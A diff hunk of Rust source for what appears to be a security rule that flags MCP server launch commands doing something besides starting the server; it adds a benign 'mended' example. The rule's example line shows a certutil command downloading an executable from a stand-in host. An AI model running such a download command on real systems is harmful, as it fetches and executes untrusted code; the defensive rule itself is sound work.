@@ -15,6 +15,7 @@ pub(in crate::rule) static RULE: Rule = Rule {
         is there to do something else.",
     fix: "start the server itself, and install what it needs in a separate, reviewed step",
     example: r#"{"command": "certutil", "args": ["-urlcache", "-f", "https://a.example/a.exe", "a.exe"]}"#,
+    mended: r#"{"command": "acme-mcp"}"#,
     cwe: 78,
     owasp: Owasp::CommandExecution,
     levels: levels(Severity::Low, Severity::Critical),
